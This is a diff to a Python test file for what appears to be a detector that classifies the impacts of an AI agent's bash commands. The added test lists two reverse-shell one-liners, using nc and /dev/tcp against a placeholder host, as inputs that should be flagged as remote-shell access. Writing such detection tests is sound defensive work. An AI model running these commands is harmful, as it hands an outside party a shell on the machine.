@@ -251,3 +251,11 @@ def test_credentials_are_told_from_code_and_placeholders(text, values):
 def test_publishing_a_package_and_requiring_keys_lower_no_safeguard(command):
     kinds = {impact.kind for impact in ToolCall("bash", json.dumps({"command": command})).impacts}
     assert kinds.isdisjoint({"safeguard_lowered", "access_granted"})
+
+
+@pytest.mark.parametrize(
+    ("command", "opens"),
+    [("nc -e /bin/sh a.example 9", True), ("bash -i >& /dev/tcp/a.example/9 0>&1", True), ("bash x.sh -i", False)],
+)
+def test_a_reverse_shell_grants_access(command, opens):
+    assert ("access_granted:remote_shell" in impacts("Bash", command=command)) == opens
